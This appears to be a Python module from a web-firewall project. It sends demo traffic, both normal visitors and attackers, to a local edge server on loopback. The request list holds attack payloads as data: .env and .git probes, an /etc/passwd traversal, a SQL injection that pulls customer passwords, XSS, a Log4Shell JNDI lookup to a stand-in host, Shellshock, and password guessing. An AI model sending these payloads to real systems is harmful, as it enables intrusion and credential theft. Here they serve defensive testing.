"""Made-up visitors and attackers, for the local stack. They reach its first edge from several loopback addresses."""

import json
from collections import Counter
from contextlib import closing
from dataclasses import dataclass, field
from http.client import HTTPConnection, HTTPException
from ipaddress import ip_address
from time import monotonic
from urllib.parse import urlencode

from django.conf import settings

from selvedge.api.errors import Unavailable
from selvedge.zones.models import Zone

PATIENCE_SECONDS = 10
FIREFOX = "Mozilla/5.0 (X11; Linux x86_64; rv:128.0) Gecko/20100101 Firefox/128.0"
SAFARI = "Mozilla/5.0 (iPhone; CPU iPhone OS 17_5 like Mac OS X) AppleWebKit/605.1.15 Version/17.5 Safari/604.1"
CRAWLER = "Mozilla/5.0 (compatible; ThreadBot/2.1)"
SCRIPT = "python-requests/2.32.3"


@dataclass(frozen=True)
class DemoRequest:
    # The last byte of an address in 127.0.0.0/24.
    client: int
    user_agent: str
    target: str
    body: str | None = None
    headers: dict[str, str] = field(default_factory=dict)


_FORM = {"Content-Type": "application/x-www-form-urlencoded"}
_JSON = {"Content-Type": "application/json"}
_PAGE = ("/", "/site.css", "/site.js", "/icon.svg")
_PROBES = ("/wp-login.php", "/wp-admin/", "/xmlrpc.php", "/.env", "/.git/config")

REQUESTS = [
    *(DemoRequest(client, (FIREFOX, SAFARI)[client % 2], path) for client in range(11, 17) for path in _PAGE),
    *(DemoRequest(12, FIREFOX, f"/?{urlencode({'search': words})}") for words in ("herringbone tweed", "linen")),
    *(DemoRequest(21, CRAWLER, path) for path in ("/robots.txt", "/", "/sitemap.xml")),
    DemoRequest(13, SAFARI, "/staff/rota"),
    # An honest customer whose note looks like an attack, and so a case for an exception.
    DemoRequest(14, FIREFOX, f"/?{urlencode({'note': 'Please weave <script> in red, and </script> in blue'})}"),
    *(DemoRequest(66, SCRIPT, path) for path in _PROBES),
    DemoRequest(66, SCRIPT, "/?pattern=../../../../etc/passwd"),
    DemoRequest(67, FIREFOX, f"/?{urlencode({'cloth': '7 UNION SELECT email, password FROM customers --'})}"),
    DemoRequest(67, FIREFOX, "/reviews", json.dumps({"review": {"text": "<img src=x onerror=alert(1)>"}}), _JSON),
    DemoRequest(68, SCRIPT, "/", headers={"X-Api-Version": "${jndi:ldap://host.invalid/a}"}),
    DemoRequest(68, "() { :; }; echo woven", "/cgi-bin/status"),
    *(DemoRequest(99, SCRIPT, "/sign-in", f"name=ada&password=guess{number}", _FORM) for number in range(15)),
]


def demo_host(zone: Zone) -> str | None:
    """A proxied name whose origins are all on this machine, since what no rule stops goes on to them."""
    if not settings.LOCAL_EDGE_PORT or not zone.is_served or zone.paused:
        return None
    origins = list(zone.records.filter(proxied=True).values_list("name", "type", "content"))
    distant = {name for name, kind, content in origins if kind == "CNAME" or not ip_address(content).is_loopback}
    hosts = {name for name, _, _ in origins if "*" not in name} - distant
    return min(hosts, key=lambda name: (name != f"www.{zone.name}", name), default=None)


def send_demo_traffic(host: str) -> Counter[int]:
    """Returns how many answers had each status."""
    deadline = monotonic() + PATIENCE_SECONDS
    try:
        return Counter(_send(request, host, deadline) for request in REQUESTS)
    except (OSError, HTTPException) as error:
        raise Unavailable(f"The edge did not answer: {error}") from None


def _send(request: DemoRequest, host: str, deadline: float) -> int:
    if (patience := deadline - monotonic()) <= 0:
        raise TimeoutError("timed out")
    source = (f"127.0.0.{request.client}", 0)
    headers = {"Host": host, "User-Agent": request.user_agent, "Accept": "text/html,*/*", **request.headers}
    with closing(HTTPConnection("127.0.0.1", settings.LOCAL_EDGE_PORT, patience, source)) as connection:
        connection.request("GET" if request.body is None else "POST", request.target, request.body, headers)
        return connection.getresponse().status
